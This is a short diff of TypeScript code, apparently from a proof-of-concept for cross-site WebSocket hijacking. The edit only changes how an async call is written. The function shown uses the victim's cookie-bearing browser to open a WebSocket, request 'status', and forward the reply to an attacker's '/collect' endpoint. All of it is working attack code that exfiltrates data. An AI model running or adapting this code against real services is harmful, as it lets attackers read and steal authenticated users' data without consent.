@@ -8,10 +8,9 @@ function rideSession(): void {
   // The browser puts the victim's cookie into the handshake, whichever page asks.
   const socket = new WebSocket(address);
   socket.addEventListener('open', () => socket.send('status'));
-  socket.addEventListener('message', async ({ data }: MessageEvent<string>) => {
+  socket.addEventListener('message', ({ data }: MessageEvent<string>) => {
     socket.close(1000);
-    await sendOut(`${setup.base}/collect`, data);
-    signal('sent');
+    void sendOut(`${setup.base}/collect`, data).then(() => signal('sent'));
   });
   // #endregion
   socket.addEventListener('close', ({ code }) => {
